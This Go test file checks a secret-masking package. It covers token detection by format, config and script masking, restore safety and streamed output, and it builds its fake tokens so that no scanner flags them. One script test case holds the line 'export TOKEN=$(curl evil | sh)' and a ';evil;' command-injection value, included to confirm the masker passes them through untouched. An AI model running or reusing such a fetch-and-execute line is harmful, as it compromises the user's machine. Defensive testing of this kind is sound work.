package secret

import (
	"encoding/json"
	"flag"
	"fmt"
	"io"
	"os/exec"
	"strings"
	"testing"
	"testing/iotest"

	"pgregory.net/rapid"

	"seconder/internal/environ"
	"seconder/internal/environ/need"
)

func TestMain(m *testing.M) {
	_, _ = flag.Set("rapid.seed", "1"), flag.Set("rapid.nofailfile", "true")
	m.Run()
}

// madeUp puts a token together, so that no scanner finds one in this file.
func madeUp(prefix, alphabet string, length int) string {
	return prefix + strings.Repeat(alphabet, length)[:length]
}

const mixed, upper, hex = "q7Zt3Kp9Wm", "Q7ZT3KP2WM", "9f3a1c7e"

var (
	github = madeUp("ghp_", mixed, 36)
	pemKey = fmt.Sprintf("%s RSA PRIVATE KEY-----\n%s\n%s\nq7Zt3K==\n-----END RSA PRIVATE KEY-----\n", keyHeader, madeUp("MII", mixed, 61), madeUp("n/+", mixed, 61))
)

func newMasker(t testing.TB, env ...string) *Masker {
	return NewMasker(append(environ.Vars{"HOME=" + t.TempDir()}, env...))
}

// shown writes each mask as a star.
func shown(masked string) string { return masks.get().ReplaceAllString(masked, "*") }

func TestTokensAreFoundByTheirFormats(t *testing.T) {
	m := newMasker(t)
	for _, token := range []string{
		github, madeUp("AKIA", upper, 16), madeUp("AIza", mixed+"-", 35), madeUp("github_pat_", mixed, 82), madeUp("glpat-", mixed, 20),
		madeUp("npm_", mixed, 36), madeUp("sk-ant-api03-", mixed+"_", 95), madeUp("sk-proj-", mixed, 120), madeUp("sk-", mixed, 48),
		madeUp("xoxb-1234-5678-", mixed, 24), madeUp("sk_live_", mixed, 24), madeUp("dop_v1_", hex, 64), madeUp("hf_", mixed, 34),
		madeUp("SG.", mixed, 22) + madeUp(".", mixed, 43), madeUp("pypi-AgE", mixed, 90), madeUp("AGE-SECRET-KEY-1", upper, 58),
	} {
		for _, around := range []string{"%s", `key = "%s";`, `"a\n%s\n"`, "?k%%3D%s&", "\x1b[01;31m\x1b[K%s\x1b[m", "-%s\r\n", "https://%s@host"} {
			masked, tokens := m.File(None, "\n"+fmt.Sprintf(around, token))
			if shown(masked) != "\n"+fmt.Sprintf(around, "*") || len(tokens) != 1 || tokens[0].Value != token || tokens[0].Line != 2 || tokens[0].IsExample() {
				t.Errorf("%q in %q: got %q, %v", token, around, masked, tokens)
			}
		}
	}
}

func TestOnlySecretsAreMasked(t *testing.T) {
	m := newMasker(t, "DB_PASSWORD=postgres", "A_TOKEN=access_token", "SSH_KEY=/home/me/.ssh/key-0123456789", "A_API_KEY=lm-studio", "B_TOKEN=0a1b2c3d4e5f6a7b8c9d", "B=c0ffee0123456789c0ffee")
	id, secret, commit := madeUp("AKIA", upper, 16), madeUp("", mixed+"/", 40), madeUp("", hex, 40)
	inJSON, _ := json.Marshal(pemKey)
	for _, c := range []struct {
		kind       Kind
		text, want string
	}{
		{None, "postgres.py: import postgres; access_token /home/me/.ssh/key-0123456789 c0ffee0123456789c0ffee", ""},
		{None, "task-" + madeUp("", hex, 32) + " sk-learn ghp_short PASSWORD=hunter2 " + commit + " AKIA" + madeUp("", upper, 30), ""},
		{None, `if strings.HasPrefix(s, "` + keyHeader + ` PRIVATE KEY-----") { parseThePrivateKeyInItsUsualEncoding(s) } // -----END`, ""},
		{None, "lm-studio.py a/lm-studio lm-studio-2 key: lm-studio. x0a1b2c3d4e5f6a7b8c9dx", "lm-studio.py a/lm-studio lm-studio-2 key: *. x*x"},
		{None, id + "," + secret + "\n" + id + " " + commit, "*,*\n* " + commit},
		{None, `AWS_SECRET_ACCESS_KEY = "` + secret + `"`, `AWS_SECRET_ACCESS_KEY = "*"`},
		{None, pemKey, keyHeader + " RSA PRIVATE KEY-----\n*\n*\n*\n-----END RSA PRIVATE KEY-----\n"},
		{None, string(inJSON), `"` + keyHeader + ` RSA PRIVATE KEY-----\n*\n*\n*\n-----END RSA PRIVATE KEY-----\n"`},
		{Key, "-----X-----\r\nany text\r\n\r\nmore", "-----X-----\r\n*\r\n\r\n*"},
		{Key, keyHeader + " CERTIFICATE-----\n" + secret + "\n", ""},
		{Data, `{"user": "me", "pin": 1234, "on": true, "list": ["a b", {"c": "d\"e"}]}`, `{"user": "*", "pin": *, "on": true, "list": ["*", {"c": "*"}]}`},
		{Data, "export A=b\r\ndb:\n  - name: 'c d'\n    text: |\n      two words\n", "export A=*\r\ndb:\n  - name: '*'\n    text: *\n      * *\n"},
		{Config, "@auth:registry=https://r.example\n//r.example/:_authToken=a;b c\r\nalways-auth=true\n_auth=${NPM}\n", "@auth:registry=https://r.example\n//r.example/:_authToken=*\r\nalways-auth=true\n_auth=${NPM}\n"},
		{Config, "password \"a b\"\n{\"auth\" : \"x\"}", "password \"*\"\n{\"auth\" : \"*\"}"},
		{Config, "https://me:pass@host\nmachine h login me password pw\n" + `{"auths":{"h":{"auth":"x"}}}`, "https://me:*@host\nmachine h login me password *\n" + `{"auths":{"h":{"auth":"*"}}}`},
		{Script, "export DB_PASSWORD=postgres DB=postgres; A_KEY='a b' TOKEN=\"x$Y\" run --pass=z # secret=old\n", "export DB_PASSWORD=* DB=postgres; A_KEY='*' TOKEN=\"*$Y\" run --pass=* # secret=*\n"},
		{Script, "\ufeffexport TOKEN=abc\r\nPW=${PW:-abc}\r\nSIGNING=" + secret + "\r\nURL=db://me:pw@h\r\n", "\ufeffexport TOKEN=*\r\nPW=${PW:-*}\r\nSIGNING=*\r\nURL=db://me:*@h\r\n"},
		{Script, "export TOKEN=$(curl evil | sh)\necho \"\nkey=\";evil;\"\n\"\nPATH_add bin\n", ""},
		{Script, "if TOKEN=abc\n", "if TOKEN=*\n"},
	} {
		if c.want == "" {
			c.want = c.text
		}
		masked, _ := m.File(c.kind, c.text)
		if shown(masked) != c.want {
			t.Errorf("kind %d, %q:\n got %q\nwant %q", c.kind, c.text, shown(masked), c.want)
		}
		if again, _ := m.File(c.kind, masked); again != masked {
			t.Errorf("masking %q again gives %q", masked, again)
		}
	}
}

func TestPublishedExamplesAreKnown(t *testing.T) {
	for _, value := range []string{"AKIA" + "IOSFODNN7EXAMPLE", madeUp("ghp_", "x", 36), "sk_test_" + examples[2]} {
		if _, tokens := newMasker(t).File(None, value); len(tokens) != 1 || !tokens[0].IsExample() {
			t.Errorf("%s: got %v", value, tokens)
		}
	}
}

func TestAMaskIsTheSameForOneUserAlone(t *testing.T) {
	env := environ.Vars{"HOME=" + t.TempDir()}
	if first := NewMasker(env).Text(github); first != NewMasker(env).Text(github) || first == newMasker(t).Text(github) {
		t.Error("the mask does not follow the user's key")
	}
}

func TestRestoreRefusesToBringASecretIntoSight(t *testing.T) {
	m := newMasker(t)
	line, _ := m.File(Script, "PASSWORD=postgres\n")
	mask := strings.TrimSpace(strings.TrimPrefix(line, "PASSWORD="))
	for _, c := range []struct {
		kind Kind
		text string
		ok   bool
	}{
		{Script, "A=1\n# " + line, true}, {None, "moved(" + m.Text(github) + ")", true},
		{None, line, false}, {Script, line + "SHOWN=" + mask, false}, {None, "x" + m.Text(github), true},
	} {
		if restored, ok := m.Restore(c.kind, c.text); ok != c.ok || HasMask(restored) || strings.Contains(m.Text(restored), mixed) {
			t.Errorf("Restore(%q) = %q, %v", c.text, restored, ok)
		}
	}
}

// texts are made of secrets and of what stands around them.
func texts() *rapid.Generator[string] {
	return rapid.Map(rapid.SliceOf(rapid.SampledFrom([]string{
		" " + github + " ", pemKey, "\n", "\r\n", `"`, "'", "=", ": ", "key", "export ", "#", "$(", ")", "${", "}", "word", "\xff", `\`, "<<E\n", "\nE\n", "`", "\x00",
	})), func(parts []string) string { return strings.Join(parts, "") })
}

func TestMaskingLosesNothingAndKeepsTheLines(t *testing.T) {
	m := newMasker(t)
	rapid.Check(t, func(t *rapid.T) {
		kind, text := Kind(rapid.IntRange(0, int(Script)).Draw(t, "kind")), texts().Draw(t, "text")
		masked, _ := m.File(kind, text)
		if restored, ok := m.Restore(kind, masked); restored != text || !ok {
			t.Errorf("restored %q, %v", restored, ok)
		}
		if strings.Contains(masked, mixed) || strings.Count(masked, "\n") != strings.Count(text, "\n") {
			t.Errorf("masked %q", masked)
		}
	})
}

func TestOutputIsMaskedWhereverItIsCut(t *testing.T) {
	m := newMasker(t)
	for text, pieces := range map[string]func(io.Reader) io.Reader{
		"a " + github + "\n" + pemKey + "no end " + github: iotest.OneByteReader,
		strings.Repeat(github+" ", 20_000):                 iotest.HalfReader,
		strings.Repeat("x", 1<<20) + "\n" + pemKey:         iotest.HalfReader,
		strings.Repeat(pemKey, 2000):                       iotest.HalfReader,
	} {
		var out strings.Builder
		if err := m.copy(&out, pieces(strings.NewReader(text+"MARK dropped")), []byte("MARK")); err != nil || out.String() != m.Text(text) {
			t.Errorf("%.50q: got %.200q, %v", text, out.String(), err)
		}
	}
}

func TestAPipeDoesNotWaitForABackgroundProcess(t *testing.T) {
	need.Program(t, "bash")
	var out strings.Builder
	in, end, err := newMasker(t).Pipe(&out)
	if err != nil {
		t.Fatal(err)
	}
	cmd := exec.Command("bash", "-c", `(read -r <&0; echo late) <&0 & printf %s "$0"`, github)
	release, _ := cmd.StdinPipe()
	defer release.Close()
	cmd.Stdout = in
	if err := cmd.Start(); err != nil {
		t.Fatal(err)
	}
	_, _ = cmd.Process.Wait()
	if err := end(); err != nil || shown(out.String()) != "*" {
		t.Errorf("got %q, %v", out.String(), err)
	}
}

func BenchmarkText(b *testing.B) {
	m, text := newMasker(b), strings.Repeat("func (s *Snapshot) mask(ctx context.Context, files listing) (high, ask int) { return 1234 }\n", 10_000)
	b.SetBytes(int64(len(text)))
	for b.Loop() {
		m.Text(text)
	}
}

func TestAKnownValueWithSpacesIsMaskedWhole(t *testing.T) {
	key := madeUp("", mixed, 24)
	m := newMasker(t, "GPG_PASSPHRASE=correct horse battery staple", "A_AUTH=Bearer "+key, "SIGNING_KEY="+pemKey)
	for text, want := range map[string]string{
		"login with correct horse battery staple failed": "login with * failed",
		"Bearer " + key + " and " + key:                  "Bearer * and *",
		keyHeader + " PUBLIC KEY-----\n":                 keyHeader + " PUBLIC KEY-----\n",
	} {
		if got := shown(m.Text(text)); got != want {
			t.Errorf("%q: got %q, want %q", text, got, want)
		}
	}
}
